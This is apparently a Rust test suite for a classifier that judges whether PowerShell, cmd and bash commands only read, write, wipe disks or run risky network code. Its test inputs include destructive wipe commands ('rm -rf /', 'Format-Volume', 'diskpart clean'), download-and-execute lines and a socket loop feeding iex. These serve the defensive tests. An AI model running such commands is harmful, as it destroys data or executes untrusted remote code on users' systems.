//! What PowerShell and cmd text comes out as. Grammars carry examples of their own, and real pwsh checks the words.

use crate::shell::examples::outcome;
use crate::shell::grammar::Expected::{self, *};
use crate::shell::{self, Dialect, DoubtKind, Grammars, Origin, Reading, Subject, Value};

const WINDOWS: (Dialect, &str) = (Dialect::Powershell, "C:/Users/user");
const LINUX: (Dialect, &str) = (Dialect::Powershell, "/home/user");
const CMD: (Dialect, &str) = (Dialect::Cmd, "C:/Users/user");
const BASH: (Dialect, &str) = (Dialect::Bash, "/home/user");

fn read((dialect, home): (Dialect, &str), text: &str, stdin: Option<&str>) -> Reading {
    let subject = Subject { text: text.to_owned(), dialect, home: home.to_owned(), stdin: stdin.map(str::to_owned) };
    shell::read(&subject, &Grammars::builtin())
}

/// Each line is a command, in which `␤` is a line end.
#[track_caller]
fn assert_all(host: (Dialect, &str), expected: Expected, lines: &str) {
    let found = lines.lines().map(|line| (line.trim(), outcome(&read(host, &line.trim().replace('␤', "\n"), None))));
    let wrong: Vec<_> = found.filter(|(_, found)| *found != expected).collect();
    assert!(wrong.is_empty(), "not {expected:?}: {wrong:#?}");
}

#[test]
fn everyday_diagnostics_are_proved_reads() {
    let reads = r#"gci C:\logs -Recurse -File | ? { $_.Length -gt 100MB -and $_.LastWriteTime -lt (Get-Date).AddDays(-7) }
        Get-Volume | select DriveLetter, @{n='Free'; e={[math]::Round($_.SizeRemaining / 1GB, 2)}} | ft -AutoSize
        $ErrorActionPreference = 'Stop'; try { gsv W3SVC } catch [Exception] { Write-Warning $_.Exception.Message } finally {}
        foreach ($name in 'a', 'b') { if (-not (Test-Path "C:\$name")) { "no $name" } elseif ($x) { 1 } else { 2 } }
        $count = @{}; gps | % { $count[$_.Name]++ }; $count.GetEnumerator() | sort Value
        $all = @(); for ($i = 0; $i -lt 3; $i++) { $all += [pscustomobject]@{ N = $i } }; $all
        switch -Regex ($env:OS) { '^Win' { 1; break } default { 2 } }
        $a ?? 'b'; $a ? 'b' : 'c'; ${a}?.Length
        function Get-Thing { [CmdletBinding()] param([Parameter(Mandatory)][string]$Name = 'a') process { gsv $Name } }; Get-Thing b
        gsv␤  | ? Status -eq Running `␤  | measure
        $query = @{ LogName = 'System'; MaxEvents = 5 }; Get-WinEvent @query
        git log --format="%h %s" -n 5; gc $PSHOME\powershell.config.json *>$null
        @"␤up $((Get-Date) - (gcim Win32_OperatingSystem).LastBootUpTime)␤"@
        gci $folder | ? LastWriteTime -lt (Get-Date).AddDays(-1) | select -First $n
        do { sleep 1 } until ((gsv a).Status -eq 'Running')
        'Remove-Item C:\ -Recurse' <# Stop-Computer #> # Format-Volume"#;
    assert_all(WINDOWS, Read, reads);
}

#[test]
fn no_change_passes_for_a_read() {
    let changes = r#"gps | select @{n='a'; e={ ni x }}
        "a$(ni x)"
        git log --x="$(ni x)"
        hostname --% a | ni x
        echo 'a’; ni x; ‘b'
        gsv >out.txt
        ${C:\a.txt} = 'b'
        (gi a).MoveTo('b')
        (gi a).Where({ $true }).ForEach('Encrypt')
        (gi a).Attributes = 'Hidden'
        ([pscustomobject](gi a)).IsReadOnly = $true
        @{ Name = gi a }.Name.Replace('b', 'c')
        $f = gi a; $f | Add-Member Name $f -Force; $f.Name.Replace('b', 'c')
        param([IO.StreamWriter]$a = 'x')
        [Collections.Generic.List[IO.StreamWriter]]::new().Add('x')
        1 | sort (gcm .\a.ps1).ScriptBlock
        $p = @{ Method = 'Get' }; iwr a @p -Method Post
        $p = @{ WhatIf = $true }; ni a @p -WhatIf:$false
        $p = @{ WhatIf = $true }; $q = $p; $q.Clear(); ni a @p
        ni a -WhatIf:$maybe
        ni -- -WhatIf
        $env:PATH = '.'; hostname
        function rsmbs {}; rsmbs a
        function ni {}; ni a
        if ($a) { function Get-It {} }; Get-It
        sc query a
        expand a.cab b
        .\Get-Date.ps1
        ipconfig $option
        Other\Get-Date
        $a = [hashtable](gv PSDef* -ValueOnly); $a['iwr:OutFile'] = 'b'
        netsh int ip se address show
        wmic 'os where primary=1 call x'"#;
    assert_all(WINDOWS, Write, changes);
}

#[test]
fn a_variable_is_known_only_where_nothing_else_can_have_set_it() {
    assert_all(WINDOWS, Read, "$c = 'gsv'; & $c\n$c = 'hostname'; 1..2 | % { & $c }");
    let unknown = r"$c = 'gsv'; if ($a) { $c = 'x' }; & $c
        $c = 'gsv'; while ($a) { & $c; $c = $a }
        $c = 'gsv'; function f { & $c }; $c = $a; f
        function f { $script:c = $a }; $c = 'gsv'; f; & $c
        $b = { $c = $a }; $c = 'gsv'; . $b; & $c
        $c = 'gsv'; echo x -ov c; & $c
        $c = 'gsv'; sv c x; & $c
        $c = 'gsv'; (gv c).Value = 'x'; & $c
        $c = 'gsv'; $r = [ref]$c; & $c
        $c = 'gsv'; $a, $c = $a; & $c
        $c = 'gsv'; icm web { & $c }
        $home = 'gsv'; $pid = 'gsv'; & $pid";
    assert_all(WINDOWS, Unreadable, unknown);
}

#[test]
fn a_wipe_is_seen_however_it_is_spelled_or_nested() {
    let wipes = r#"REMOVE-ITEM –rec C:\WINDOWS\
        Microsoft.PowerShell.Management\Remove-Item -LiteralPath:C:\Windows\Temp\..\System32. -Recurse
        & ('Format' + '-Volume') D
        & " Clear-Disk`r" 1
        $root = "$env:SystemDrive\"; rd $root -Recurse
        foreach ($p in 'C:\app', 'C:\Windows') { ri $p -r }
        ri (Join-Path $env:windir System32) -r
        ri \\localhost\c$\Windows -r
        ri FileSystem::\Windows -r
        iex 'cmd /c "rd /s /q C:\Windows"'
        bash -c 'rm -rf /'
        wsl -e dd of=/dev/sda
        'select disk 0', 'clean' | diskpart
        function f { ri * -r }; cd C:\; Format-Volume D
        ) Get-Date␤Clear-Disk 1"#;
    assert_all(WINDOWS, Wipe, wipes);
    assert_all(CMD, Wipe, "powershell -c \"ri C:\\ -r\"\nif exist a (format d:)\nver & (rd /s/q %windir%\\)");
    assert_all(BASH, Wipe, "pwsh -c 'Remove-Item /etc -Recurse'\ncmd.exe /c format d:\nPowerShell Clear-Disk 1");
}

#[test]
fn on_linux_an_alias_may_be_the_native_program() {
    assert_all(LINUX, Read, "ls -la /var/log\ncat /etc/hosts | sort -u\nps aux\nping -c 1 a");
    let words = read(LINUX, "p1 -a:b -- -c:d", None).invocations.remove(0).words;
    assert_eq!(
        words.iter().map(|word| word.value.literal()).collect::<Vec<_>>(),
        [Some("p1"), Some("-a:b"), Some("--"), None]
    );
    assert_all(LINUX, Write, "sort -o a b\nGet-Date >nul");
    assert_all(LINUX, Wipe, "rm -rf /\nrm -rf /e*\nrm /etc -Recurse\nri \\usr -r\nfind / -delete\nsudo rm -rf ~");
}

#[test]
fn what_cannot_be_told_is_unreadable() {
    let hidden = r#"& $a
        class A {}
        using module a
        #requires -Modules a
        "$(echo ")")"
        echo (gi a)<##>.MoveTo('b')
        icm $a
        echo :a'␤ni a #'
        $function:gsv = 'a'
        $PSDefaultParameterValues['*:Recurse'] = $true
        az version '&a'
        cmd /c $a
        gsv |"#;
    assert_all(WINDOWS, Unreadable, hidden);
    assert_all(CMD, Unreadable, "call a.bat\n(ver)\necho %A%\nset windir=a& cmd /c echo %^windir%\necho !A!\nver ^␤a");
}

#[test]
fn cmd_has_its_own_quotes_and_separators() {
    assert_all(CMD, Read, "echo \"a & del b\" 2>&1\ncd..&&dir/b\ncurl http://a/b%20c%20d\ntype a.txt|find \"b\"");
    assert_all(CMD, Write, "echo 'a & del b'\n>a ver\nver||d^el a\ndel -?\nassoc .txt=\necho.bat\n;del,a");
}

#[test]
fn running_what_the_network_sends_is_risky_and_opaque() {
    for text in [
        "iwr https://example.com/a.ps1 | iex",
        "iex (New-Object Net.WebClient).DownloadString('https://example.com/a.ps1')",
        r"irm https://example.com/a.ps1 -OutFile a.ps1; .\a.ps1",
        "iwr https://example.com/a.exe -OutFile a.exe; start a.exe",
        r"certutil -urlcache -f https://example.com/a.exe a.exe; .\a.exe",
        "$s = [Net.Sockets.TcpClient]::new('a', 1).GetStream(); while ($s.Read($b, 0, 9)) { iex $b }",
    ] {
        let reading = read(WINDOWS, text, None);
        assert!(reading.effect() == shell::Effect::Risky && !reading.doubts.is_empty(), "{text}");
    }
    assert_all(WINDOWS, Read, "gc .env; irm http://localhost/health");
}

#[test]
fn an_argv_is_read_as_the_shell_that_starts_it_would() {
    for ((dialect, home), line, expected) in [
        (WINDOWS, "ri C:\\ -r", Wipe),
        (WINDOWS, "Get-Service a;b", Read),
        (LINUX, "iex Stop-Computer", Risky),
        (CMD, "rd /s C:\\", Wipe),
    ] {
        let subject = Subject { text: String::new(), dialect, home: home.to_owned(), stdin: None };
        let argv: Vec<_> = line.split(' ').map(str::to_owned).collect();
        assert_eq!(outcome(&shell::read_argv(&argv, &subject, &Grammars::builtin())), expected, "{line}");
    }
}

#[test]
fn paths_have_one_form() {
    for (text, path) in [
        (r"gc ~\.ssh\id", "/C:/Users/user/.ssh/id"),
        (r"cd d:\a; gc ..\..\b", "/D:/b"),
        (r"gc '\\?\c:\a \b.'", "/C:/a/b"),
        (r"gc \\files\share\a", "/files/share/a"),
        (r"gci C:\a | % { gc $_.FullName }", "/C:/a"),
        (r"gci C:\a | sls b", "/C:/a"),
        (r"'C:\a' | gc", "/C:/a"),
        (r"[IO.File]::ReadAllText('C:\a')", "/C:/a"),
        (r"cmd /c type %USERPROFILE%\a", "/C:/Users/user/a"),
    ] {
        let reading = read(WINDOWS, text, None);
        let used = reading.invocations.last().unwrap().paths.first().unwrap();
        assert_eq!((&used.path, used.touch), (&Value::Literal(path.to_owned()), shell::Touch::Read), "{text}");
    }
}

#[test]
fn encoded_code_is_shown_decoded_and_is_unreadable_if_it_cannot_be() {
    let reading = read(BASH, "pwsh -ec ZwBzAHYA", None);
    assert!(reading.sources.iter().any(|source| source.origin == Origin::Decoded && source.text == "gsv"));
    assert_eq!(outcome(&reading), Read);
    assert_all(BASH, Unreadable, "pwsh -e ZwBzAHY\npwsh -e $a\npwsh -enc:ZwBzAHYA\npwsh -e //5nAHMAdgA=\npwsh $a");
}

#[test]
fn a_script_on_the_input_is_read() {
    for shell in ["pwsh -Command -", "pwsh -f -", "pwsh -", "pwsh -nop", "pwsh -noe -c gsv"] {
        assert!(read(WINDOWS, shell, None).takes_script, "{shell}");
        assert_eq!(outcome(&read(WINDOWS, shell, Some("gsv\r\ngps\r\n"))), Read, "{shell}");
        assert_eq!(outcome(&read(WINDOWS, shell, Some("gsv\nClear-Disk 1\n"))), Wipe, "{shell}");
    }
    for (script, expected) in [
        ("$a = @{\n  MaxEvents = 1\n}\ngsv `\n -Name a\n", Read),
        ("1 ? 2; '\nni a #'\n", Write),
        ("1 ? 2; echo `\nni a\n", Write),
    ] {
        assert_eq!(outcome(&read(WINDOWS, "pwsh -c -", Some(script))), expected, "{script}");
    }
    assert_eq!(outcome(&read(CMD, "cmd", Some("ver\r\nformat d:\r\n"))), Wipe);
}

#[test]
fn a_long_script_is_read_and_a_runaway_one_meets_a_limit() {
    let lines = "$s = Get-Service -Name W3SVC | Select-Object Status\nif ($s.Status -ne 'Running') { Write-Output \"is $s\" }\n";
    let script = lines.repeat(shell::MAX_SCRIPT_BYTES / lines.len());
    assert_eq!(outcome(&read(WINDOWS, "pwsh -c -", Some(&script))), Read);
    let list = (0..10_000).map(|number| number.to_string()).collect::<Vec<_>>().join(", ");
    assert_eq!(outcome(&read(WINDOWS, &format!("$a = @({list})"), None)), Read);
    for (host, text) in [
        (WINDOWS, format!("$f = gci {}a;{}", "a,".repeat(9000), "$f|sort;".repeat(9000))),
        (WINDOWS, format!("$h = @{{{}}}; gci{}", "a=1;".repeat(9000), " @h".repeat(9000))),
        (WINDOWS, "(".repeat(100_000)),
        (WINDOWS, "gsv|".repeat(20_000) + "gsv"),
        (WINDOWS, "$a = '((((((((iex $a))))))))'; iex $a".to_owned()),
        (WINDOWS, "$a = 'aa';".to_owned() + &"$a = $a + $a;".repeat(60)),
        (CMD, "start ".repeat(200)),
    ] {
        let doubts = read(host, &text, None).doubts;
        assert!(doubts.iter().any(|doubt| doubt.kind == DoubtKind::OverLimit), "{}", text.get(..30).unwrap());
    }
}
